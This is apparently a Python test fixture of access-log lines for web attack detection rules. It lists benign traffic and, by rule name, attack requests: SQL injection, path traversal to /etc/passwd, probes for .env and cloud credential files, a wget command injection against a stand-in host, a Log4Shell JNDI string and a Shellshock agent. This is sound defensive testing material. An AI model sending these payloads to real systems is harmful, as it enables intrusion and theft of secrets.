"""Lines of an access log, and what visitors and attackers ask a site for."""

import time
from urllib.parse import quote

from support.real_servers import BROWSER

PAGE = "https://shop.example.org/"
CRAWLER = "Mozilla/5.0 (compatible; Googlebot/2.1; +http://www.google.com/bot.html)"
CERTIFIER = (
    "Mozilla/5.0 (compatible; Let's Encrypt validation server; +https://www.letsencrypt.org)"
)


def access_line(address, target, status=200, *, at=None, method="GET", user="-", **headers):
    """A line in the `combined` format, with X-Forwarded-For after it if that is given."""
    stamp = time.strftime("%d/%b/%Y:%H:%M:%S +0000", time.gmtime(at))
    values = {"referer": "-", "agent": BROWSER} | headers
    quoted = " ".join(f'"{value}"' for value in values.values())
    return f'{address} - {user} [{stamp}] "{method} {target} HTTP/1.1" {status} 153 {quoted}'


def _each(targets, status, **options):
    return [{"target": target, "status": status, **options} for target in targets]


_SEARCHES = [
    "select * from users where id=1",
    "union select tutorial",
    "O'Brien and Sons",
    "drop table vs truncate table",
    "1 or 2 bedrooms",
    "rock 'n' roll",
    "../ in a path",
    "cat /etc/passwd",
]
_TYPED = ["' OR 1=1 --", "<script>alert(1)</script>", "; cat /etc/passwd", "../../../../etc/passwd"]
_LOGIN = [{"target": "/login", "status": 302, "method": "POST"}, {"target": "/", "status": 200}]

#: What real visitors do. None of it may get them blocked.
VISITS = {
    "a page with many broken images": [
        *_each((f"/images/{n}.jpg" for n in range(200)), 404),
        *_each((f"/thumbnail/{n}" for n in range(200)), 404, referer=PAGE),
    ],
    "a crawler with old links": _each(
        [*(f"/blog/2009/{n}" for n in range(200)), *(f"/files/{n}.sql" for n in range(9))],
        404,
        agent=CRAWLER,
    ),
    "a certificate renewal": [
        *_each((f"/.well-known/acme-challenge/{n}" for n in range(60)), 404, agent=CERTIFIER),
        *_each((f"/.well-known/acme-challenge/a{n}" for n in range(60)), 404, agent="curl/8"),
    ],
    "searches that look like SQL": [
        *_each((f"/search?q={quote(text)}" for text in _SEARCHES * 5), 200),
        *_each((f"/search?q={quote(text)}" for text in _TYPED * 5), 200, referer=PAGE),
    ],
    "an office that logs in": _LOGIN * 40,
    "a few mistyped passwords": _each(["/wp-login.php"] * 4, 200, method="POST"),
    "git over HTTP": [
        {"target": "/a.git/info/refs", "status": 401, "agent": "git/2.39"},
        {"target": "/a.git/info/refs", "status": 200, "agent": "git/2.39", "user": "ann"},
    ]
    * 30,
    "a page whose session has ended": _each(["/api/poll"] * 60, 401, referer=PAGE),
    "a missing page that is reloaded": _each(["/gone"] * 100, 404),
    "a package manager": _each((f"/debian/dists/a/i18n/{n}" for n in range(60)), 404, agent="APT"),
    "a reader of a code host": _each(
        (f"/ann/shop/src/main/{name}" for name in (".env.example", ".htaccess", ".npmrc")), 200
    ),
    "downloads": _each((f"/samples/{name}.sql" for name in "abcde"), 200),
}

#: By the rule that must stop it, what attackers do.
ATTACKS = {
    "web-secret-hunting": [
        _each(("/.env", "/.git/HEAD", "/.aws/credentials"), 404),
        _each(("/api/.env", "/wp-config.php.bak", "/%2egit/config"), 200),
        _each(("/backup.zip", "/db.sql.gz", "/index.php~"), 404),
    ],
    "web-path-traversal": [
        _each(("/../../etc/passwd", "/%2e%2e/%2e%2e/x", "/%252e%252e%252f%252e%252e%252fx"), 400),
        _each(("/?page=../../etc/passwd", "/a?f=/etc/shadow", "/a?f=php://filter/x"), 200),
    ],
    "web-injection": [
        _each(
            (
                f"/item?id={quote(text)}"
                for text in ("1' OR '1'='1", "1 UNION SELECT 1,2", "1 AND SLEEP(5)", "admin'--")
            ),
            200,
        ),
        _each(["/search?q=x%27+union+all+select+null--+-"] * 4, 500),
        _each(
            ("/?a=;wget+http://x/y", "/?a=$(id)", "/?a=${jndi:ldap://x}", "/?a=<svg+onload=a()>"),
            200,
        ),
        _each(["/"] * 4, 200, agent="() { :; }; /bin/sh"),
    ],
    "web-scanner": [
        _each(["/"], 200, agent=agent) for agent in ("sqlmap/1.8", "Mozilla/5.00 (Nikto/2.1.6)")
    ],
    "web-not-found-flood": [_each((f"/{n}.php" for n in range(30)), 404)],
    "web-login-guessing": [
        _each(["/wp-login.php"] * 10, 200, method="POST"),
        _each(["/xmlrpc.php"] * 10, 200, method="POST"),
        _each(["/api/v1/login"] * 10, 401, method="POST"),
        _each(["/private"] * 10, 401, user="admin"),
        _each(["/private"] * 11, 401),
        [{"target": "/login?error", "status": 200}, _LOGIN[0]] * 11,
    ],
}
